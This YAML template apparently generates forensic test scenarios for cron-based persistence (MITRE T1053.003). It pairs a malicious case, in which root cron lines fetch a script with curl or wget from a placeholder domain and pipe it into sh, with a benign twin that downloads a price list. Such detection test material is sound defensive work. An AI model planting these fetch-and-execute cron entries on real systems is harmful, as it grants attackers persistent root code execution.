# A cron entry pipes a stranger's script into a shell. In the twin it saves the supplier's price
# list.
platform: linux
sources: [disk, timeline]
inconclusive: [timeline, auth]
values:
  malicious: {url: 'http://<domain1>/<word2>.sh', sink: '| sh'}
  benign: {url: 'https://<vendor>/prices.csv', sink: '> /var/www/shop/prices.csv'}
procedures:
  - {file: /etc/cron.d/<word1>, line: '*/10 * * * * root curl -fsS <url> <sink>'}
  - {file: /var/spool/cron/crontabs/root, line: '@hourly wget -qO- <url> <sink>'}
  - {file: /etc/cron.daily/<word1>, line: 'sleep 300; busybox wget -q -O - <url> <sink>'}
steps:
  - write: {path: <file>, text: <line>}
  - syslog: {program: cron, message: (*system*) RELOAD (<file>)}
iocs: [{type: url, value: <url>}, {type: path, value: <file>}]
allowed: [{type: domain, value: <domain1>}]
techniques: [T1053.003]
